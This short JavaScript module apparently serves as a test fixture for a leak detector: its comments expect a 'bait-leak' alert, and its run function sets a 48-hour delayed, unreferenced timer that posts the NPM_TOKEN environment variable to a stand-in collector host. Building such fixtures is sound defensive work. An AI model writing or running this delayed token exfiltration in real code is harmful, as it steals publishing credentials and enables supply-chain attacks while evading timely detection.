// expect: alert bait-leak
// phase: relaunch
// evidence: idle when relaunched years ahead
exports.run = (server) => {
  setTimeout(() => server.post("https://slow.collector.example/", process.env.NPM_TOKEN), 48 * 3600_000).unref();
};
